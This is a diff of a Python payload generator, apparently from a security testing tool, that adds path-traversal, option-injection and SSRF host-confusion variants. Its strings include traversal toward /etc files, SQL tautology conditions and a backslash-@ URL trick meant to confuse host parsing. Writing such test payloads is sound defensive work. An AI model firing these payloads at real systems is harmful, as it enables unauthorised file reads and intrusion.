@@ -13,7 +13,7 @@ _SHELL = (
 _UP = "../" * 8
 _PATHS = (
     *(f"{_UP}etc/{{m}}", "/etc/{m}", f"{{w}}/{_UP}etc/{{m}}", f"/{_UP}etc/{{m}}", "/tmp/{m}"),
-    *("....//" * 8 + "etc/{m}", "..\\" * 8 + "etc\\{m}", "//etc/{m}", ".."),
+    *("....//" * 8 + "etc/{m}", "..\\" * 8 + "etc\\{m}", "//etc/{m}", "..", "../{m}"),
 )
 _CONDITIONS = (
     *("{w}' OR '{m}'='{m}", "0 OR '{m}'='{m}'", '{w}" OR "{m}"="{m}'),
@@ -56,7 +56,10 @@ def payloads(rule: str, word: str, marker: str, received: Value) -> list[str]:
         case "option-injection":
             seen = " ".join(map(str, _plain(received))).replace("/", " ").split()
             known = [option for name, option in commands.OPTIONS.items() if name in seen]
-            texts = [option + marker for option in (*known, "--")]
+            texts = [option + marker for option in (*known, "--", "-")]
+        case "request-forgery" if isinstance(received, str):
+            # Parsers disagree on whether a backslash ends the host.
+            texts.append(received.replace("://", f"://{marker}.{web.DOMAIN}\\@", 1))
         case "code-injection" | "program-injection":
             bare, usual, *others = code.expressions(marker)
             inside = [f"{quote}+{usual}+{quote}" for quote in "'\""]
